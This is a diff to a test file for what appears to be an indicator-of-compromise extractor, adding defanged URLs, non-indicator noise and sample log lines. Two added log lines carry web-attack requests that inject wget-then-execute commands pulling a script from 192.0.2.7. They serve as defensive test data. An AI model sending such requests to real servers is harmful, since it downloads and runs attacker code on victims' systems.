@@ -36,6 +36,7 @@ describe('defanging', () => {
 			'https://b.example/a',
 			'https://c.example/a',
 		],
+		[r`hxxps[:]\/\/bad[.]example\/a`, 'https://bad.example/a'],
 		['h[tt]ps://bad[.]example/a', 'https://bad.example/a'],
 		['links open with https:// and end anywhere'],
 		[
@@ -207,6 +208,11 @@ describe('lookalikes', () =>
 			'bad.example',
 		],
 		['invoice.zip', 'invoice.zip'],
+		['console.info("x"); a = e.target.id; {"field":"host.name"}'],
+		['at a.B.c(Socket.java:589), File "app.py", libssl.so'],
+		['Trojan.Win32.Agent.abc Backdoor.Linux.Mirai.ba Trojan:Win32/Emotet.PA!MTB'],
+		[`file_id: ${MD5} dev_hash=${SHA256}`, MD5, SHA256],
+		['user=bad.example host=bad.example bad.example/a', 'bad.example', 'http://bad.example/a'],
 		['filename="invoice.zip"; chmod +x run.sh; /Applications/Mail.app/Contents'],
 		[`IMPHASH=${HEX32} ja3=${HEX32} JA3S hash: ${HEX32} Thumbprint: ${SHA1}`],
 		[`request_id=${HEX32} {"id":"${SHA256}"} valid=${MD5}`, SHA256, MD5],
@@ -249,6 +255,27 @@ describe('logs', () =>
 			'192.0.2.1',
 			'https://a.example/',
 			'http://b.example/x',
+		],
+		[
+			'1700000000.123 5 192.0.2.1 TCP_TUNNEL/200 39 CONNECT bad.example:443 j.green HIER_DIRECT/198.51.100.2 -',
+			'192.0.2.1',
+			'bad.example',
+			'198.51.100.2',
+		],
+		[
+			r`level=warn msg="seen\nbad.example\t192.0.2.7" path="C:\\temp\\report.zip"`,
+			'bad.example',
+			'192.0.2.7',
+		],
+		[
+			'GET /x?cmd=wget%20http%3A%2F%2F192.0.2.7%2Fa.sh%3Bchmod%20777%20a HTTP/1.1',
+			'http://192.0.2.7/a.sh',
+		],
+		['GET /shell?cd+/tmp;wget+http://192.0.2.7/a;sh+/tmp/a HTTP/1.1', 'http://192.0.2.7/a'],
+		[
+			'Received: from a.example (192.0.2.7) with Microsoft SMTP Server (version=TLS1_2) id 15.20.71.12',
+			'a.example',
+			'192.0.2.7',
 		],
 		['sshd[7]: Failed password for invalid user j.green from 192.0.2.7 port 22 ssh2', '192.0.2.7'],
 		[
